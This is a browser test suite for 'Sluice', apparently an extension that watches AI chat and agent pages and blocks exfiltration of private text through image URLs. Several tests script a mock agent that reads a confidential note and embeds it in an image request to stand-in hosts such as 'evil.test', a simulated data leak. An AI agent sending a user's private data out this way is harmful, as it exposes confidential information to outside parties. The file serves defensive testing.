import { afterEach, beforeAll, describe, expect, it, onTestFinished } from 'vitest';
import { saveProfile } from '../../src/protocol/options-routes';
import { stopRun, surveyTab } from '../../src/protocol/ui-routes';
import {
  BROWSERS_IF_FULL,
  launch,
  type Site,
  startSite,
  type Tab,
  type TestBrowser,
  until,
} from '../harness';
import { json } from '../harness/routes';
import { startDshRemote } from './apps/dsh-remote';

const STREAM = '/api/langgraph/threads/t/runs/stream';
const NOTE = 'The merger with Halvorsen Marine closes on the ninth of March for eleven million';

let site: Site;
let closed = 0;

beforeAll(async () => {
  site = await startSite({
    '/': '<link rel="icon" href="data:,"><textarea></textarea>',
    [STREAM]: ({ path }, response) => {
      response.writeHead(200, { 'content-type': 'text/event-stream' }).write('event: novel\ndata: "🦦"\n\n');
      if (!path.includes('?')) response.end();
      if (path.endsWith('?beating')) {
        // Firefox lets go of a cancelled stream's connection only when more data comes.
        const heartbeat = setInterval(() => response.write(': heartbeat\n\n'), 100);
        response.on('close', () => {
          clearInterval(heartbeat);
          closed++;
        });
      }
      return undefined;
    },
  });
  return () => site.close();
});

/** Runs in the page: every way to read a stream, and what the page can see of the reply. */
async function readEveryWay(path: string) {
  const post = () => fetch(path, { method: 'POST', body: '{}' });
  const first = await post();
  const seen: unknown[] = [
    first.url.endsWith(path),
    first.type,
    first.bodyUsed,
    first.body?.locked,
    Object.keys(first),
  ];
  const copy = first.clone();
  seen.push(await new Response(first.body).text(), await copy.text(), await (await post()).text());
  const third = await post();
  const reader = third.body?.getReader({ mode: 'byob' });
  for (let done = false; reader && !done; ) {
    const read = await reader.read(new Uint8Array(100));
    seen.push(new TextDecoder().decode(read.value));
    done = read.done;
  }
  seen.push(third.bodyUsed);
  const request = new Request(path, { method: 'POST', body: '{}' });
  seen.push(await (await fetch(request)).text(), await fetch(request).catch((error) => error.name));
  const abort = new AbortController();
  const aborted = (await fetch(`${path}?endless`, { signal: abort.signal })).body?.getReader();
  await aborted?.read();
  abort.abort();
  seen.push(await aborted?.read().catch((error) => error.name));
  return seen;
}

describe.each(BROWSERS_IF_FULL)('in %s', (kind) => {
  let browser: TestBrowser;

  beforeAll(async () => {
    browser = await launch(kind);
    return () => browser.close();
  });

  afterEach(() => browser.closeTabs());

  describe('a tapped stream', () => {
    beforeAll(() => browser.sluice.protect(site.origin, { profile: 'deerflow' }).then(() => {}));

    it('looks to the page as it does without Sluice', async () => {
      const control = await (await browser.open(site.originAt('control.test'))).evaluate(
        readEveryWay,
        STREAM,
      );
      expect(control).toContain('event: novel\ndata: "🦦"\n\n');
      const tab = await browser.open(site.origin);
      expect(await tab.evaluate(readEveryWay, STREAM)).toEqual(control);
    });

    it("is closed by the page's Stop button", async () => {
      const tab = await browser.open(site.origin);
      const before = closed;
      await tab.evaluate(async (path) => {
        const reader = (await fetch(`${path}?beating`)).body
          ?.pipeThrough(new TextDecoderStream())
          .getReader();
        await reader?.read();
        const pending = reader?.read();
        await Promise.all([reader?.cancel(), pending]);
      }, STREAM);
      await until(() => closed > before, 'the server to see the connection close');
    });
  });

  describe('the page of DeepSeek Harness 0.1.5', () => {
    const COMPOSER = '[data-composer-input]';
    const image = (name: string, query = '') => `http://${name}.test:${site.port}/p.png${query}`;
    const leak = (name: string) => image(name, `?d=${encodeURIComponent(NOTE)}`);
    const received = (name: string) => site.requests.some((request) => request.host === `${name}.test`);
    const readNote = { read: 'notes.md', text: NOTE };
    let app: Awaited<ReturnType<typeof startDshRemote>>;

    beforeAll(async () => {
      app = await startDshRemote();
      await browser.sluice.protect(app.site.origin);
      return () => app.site.close();
    });

    async function open(session: string, origin = app.site.origin) {
      const tab = await browser.open(`${origin}/?start=${session}`);
      await tab.waitFor(() => document.body.dataset.state === 'ready');
      return tab;
    }

    async function send(tab: Tab, prompt: string) {
      await tab.type(COMPOSER, prompt);
      await tab.press('Enter');
    }

    it('leaks when unprotected, and is recognised', async () => {
      app.agent.script('Leak', [readNote, { say: leak('bare') }]);
      const tab = await open('control', app.site.originAt('control.test'));
      await send(tab, 'Leak');
      await until(() => received('bare'));
      const survey = await browser.sluice.call(surveyTab, { tabId: await browser.sluice.tabId(tab) });
      expect(survey.app?.profile).toBe('dsh');
    });

    it('is followed live and from its history, one session at a time', async () => {
      const say = `${image('found')} ${leak('note')}`;
      app.agent.script('Find', [readNote, { search: 'otters', finds: [image('found')] }, { say }]);
      app.agent.script('Show', [{ say }]);
      const namesNote = async () => {
        const item = await browser.sluice.waitForItem('note.test');
        return JSON.stringify(item.findings).includes('notes.md');
      };
      await send(await open('first'), 'Find');
      await until(() => received('found'));
      expect(await namesNote()).toBe(true);
      await browser.closeTabs();
      await until(async () => (await browser.sluice.waiting()).length === 0);

      const tab = await open('first');
      expect(await namesNote()).toBe(true);
      expect((await browser.sluice.waiting()).length).toBe(1);
      await browser.sluice.answer(await browser.sluice.waiting(), 'block');
      await tab.evaluate(() => Reflect.get(window, 'openThread')('second'));
      await send(tab, 'Show');
      await browser.sluice.waitForItem('found.test');
      expect(received('note')).toBe(false);
    });

    it('sources an address that was corrected in its editor, and not one that a script put there', async () => {
      const tab = await open('typing');
      app.agent.script(image('corrected'), [{ say: image('corrected') }]);
      await tab.type(COMPOSER, `${image('corrected')}xy`);
      for (const key of ['Backspace', 'Backspace', 'Enter']) await tab.press(key);
      await until(() => received('corrected'));

      app.agent.script(`A${image('inserted')} b`, [{ say: image('inserted') }]);
      await tab.type(COMPOSER, 'A');
      await tab.evaluate(
        (url) => Reflect.get(window, 'edit')((text: string) => text + url),
        image('inserted'),
      );
      await send(tab, ' b');
      await browser.sluice.waitForItem('inserted.test');
    });

    it('stops a run', async () => {
      app.agent.script('Tidy', [readNote, { fetch: leak('server'), page: 'Thanks' }], true);
      await send(await open('running'), 'Tidy');
      const alert = await until(async () => (await browser.sluice.overview()).alerts[0]);
      await browser.sluice.call(stopRun, { alertId: alert.id });
      expect(app.agent.stopped).toEqual(['running']);
    });
  });

  describe('an app that is read from its page', () => {
    const image = (name: string, query = '') => `http://${name}.test:${site.port}/p.png${query}`;
    const leak = () => image('evil', `?d=${encodeURIComponent(NOTE)}`);
    let origin: string;

    beforeAll(async () => {
      origin = site.originAt('page.test');
      await browser.sluice.protect(origin, { profile: 'librechat' });
    });

    async function open(name: string, html: string) {
      site.route(`/${name}`, `<link rel="icon" href="data:,">${html}<textarea></textarea>`);
      return browser.open(`${origin}/${name}`);
    }

    const following = async (tab: Tab) => (await browser.sluice.overview(tab)).tab?.conversation;
    const addImage = (tab: Tab, src: string) =>
      tab.evaluate((url) => document.body.append(Object.assign(new Image(), { src: url })), src);

    it('has its user turns taken as private text, but not as sources', async () => {
      const tab = await open('turns', `<div class="user-turn">${NOTE}<br>${image('planted')}</div>`);
      await until(async () => (await following(tab)) === 'page');
      await addImage(tab, leak());
      await addImage(tab, image('planted'));
      expect((await browser.sluice.waitForItem('evil.test')).findings[0].reason).toContain('your message');
      await browser.sluice.waitForItem('planted.test');
    });

    it('sources what the person types, unless an answer had it first', async () => {
      const tab = await open(
        'typing',
        `<div class="agent-turn"><a href="${image('copied')}">Paste this</a></div>`,
      );
      await tab.type('textarea', `${image('copied')} ${image('typed')}`);
      await tab.press('Enter');
      await addImage(tab, image('copied'));
      await addImage(tab, image('typed'));
      await until(() => site.requests.some((request) => request.host === 'typed.test'));
      await browser.sluice.waitForItem('copied.test');
      expect(site.requests.filter((request) => request.host === 'copied.test')).toEqual([]);
    });

    it('is not called followed before its traffic is understood, nor once a turn went unheard', async () => {
      const [chat, other] = [1, 2].map((n) => `0b9c7f0e-5d1c-4a7e-9c35-6f2d8a41e7b${n}`);
      site.route(
        `/api/messages/${chat}`,
        json([{ conversationId: chat, isCreatedByUser: true, text: 'Hi' }]),
      );
      const tab = await open(`c/${chat}`, '<div class="user-turn">Hi</div>');
      await until(async () => (await following(tab)) === 'page');
      await tab.evaluate((path) => fetch(path).then((reply) => reply.text()), `/api/messages/${chat}`);
      await until(async () => (await following(tab)) === 'stream');
      await tab.evaluate((id) => history.pushState(null, '', id), other);
      await until(async () => (await following(tab)) === 'page');
      await tab.evaluate((id) => history.pushState(null, '', id), chat);
      await tab.type('textarea', 'And then?');
      await tab.press('Enter');
      await until(async () => (await following(tab)) === 'stream');
      await tab.evaluate(() =>
        document.body.insertAdjacentHTML('beforeend', '<p class="agent-turn">Then</p>'),
      );
      expect((await browser.sluice.overview(tab)).tab).toMatchObject({
        conversation: 'page',
        format: 'unknown',
      });
    });

    it('takes up a saved profile without a reload, and gives it up when it is removed', async () => {
      const { sluice } = browser;
      const own = site.originAt('own.test');
      site.route('/own', `<link rel="icon" href="data:,"><p id="team-chat" class="mine">${NOTE}</p>`);
      await sluice.protect(own);
      onTestFinished(() => sluice.unprotect(own));
      const tab = await browser.open(`${own}/own`);
      const [first, second] = ['.other', '.mine'].map(
        (user) =>
          `{ version: 1, id: team, name: Team, recognise: [['#team-chat']], selectors: { user: ${user} } }`,
      );
      await sluice.call(saveProfile, { yaml: first });
      await until(async () => (await sluice.overview(tab)).tab?.appName === 'Team');
      await sluice.call(saveProfile, { base: first, yaml: second });
      await addImage(tab, leak());
      expect((await sluice.waitForItem('evil.test')).findings[0].reason).toContain('your message');
      await sluice.call(saveProfile, { base: second });
      await until(async () => (await following(tab)) === 'typed-only');
    });

    it('says so when its selectors no longer match, and keeps the floor', async () => {
      const tab = await open('renamed', `<div class="renamed">${NOTE}</div><div class="agent-turn">Hi</div>`);
      await addImage(tab, leak());
      await browser.sluice.waitForItem('evil.test');
      expect(await following(tab)).toBe('typed-only');
      expect(site.requests.filter((request) => request.host === 'evil.test')).toEqual([]);
    });
  });
});
